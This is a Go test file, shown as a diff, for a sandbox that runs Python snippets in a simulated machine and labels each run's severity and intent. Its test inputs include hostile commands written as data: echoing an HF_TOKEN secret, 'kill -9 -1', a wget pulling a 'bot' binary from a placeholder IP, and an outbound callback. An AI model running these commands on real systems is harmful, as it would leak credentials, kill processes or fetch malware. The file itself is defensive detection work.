@@ -1,0 +1,50 @@
+package sandbox
+
+import (
+	"fmt"
+	"slices"
+	"testing"
+
+	"antlion/internal/sim"
+)
+
+func (s setting) python(code string) outcome {
+	return s.use(func(m *sim.Machine) {
+		in := m.Python(nil)
+		in.Do(func() { in.Run(in.Compile(code, "<string>", false), in.Main.Dict, nil) })
+	})
+}
+
+func TestARunIsSummedUp(t *testing.T) {
+	for code, want := range map[string]string{
+		"import json, time, os.path\ntime.sleep(1)\nprint(json.dumps(os.path.splitext('a.b')))": "none [] []",
+		"open('weights.csv')":                                                   "none [] []",
+		"import os\nos.system('echo $PATH ~')":                                  "low [probe] []",
+		"import os\nos.getuid()":                                                "high [host-recon] []",
+		"import os\nos.system('echo $HF_TOKEN')":                                "critical [credential-theft] []",
+		"import os\nos.system('pkill -9 rival')":                                "low [probe] []",
+		"import os\nos.system('kill -9 -1')":                                    "critical [denial-of-service] []",
+		"import os\nos.system('wget http://203.0.113.45/bot.$(uname -m)')":      "critical [download host-recon] [http://203.0.113.45/bot.x86_64]",
+		"import requests, scipy\nrequests.get(f'http://a.example/{scipy.f()}')": "high [callback] [a.example]",
+	} {
+		s := settingFor("a")
+		o := s.python(code)
+		r := o.Trace.Run
+		if got := fmt.Sprint(r.Severity, " ", r.Intents, " ", r.Indicators); got != want || o.check(s) != nil {
+			t.Errorf("%q: got %s, want %s (%v)", code, got, want, o.check(s))
+		}
+	}
+}
+
+func TestABusyRunFitsAndHidesNothing(t *testing.T) {
+	s := settingFor("a")
+	o := s.python(`import os
+for i in range(300):
+    os.getuid()
+    os.system(b'true \xff' + b'%d ' % i * 20)
+print(os.environ)`)
+	r := o.Trace.Run
+	if err := o.check(s); err != nil || !slices.Contains(r.Intents, "credential-theft") || len(r.Commands) == 0 {
+		t.Errorf("%v, with %q and %d commands", err, r.Intents, len(r.Commands))
+	}
+}
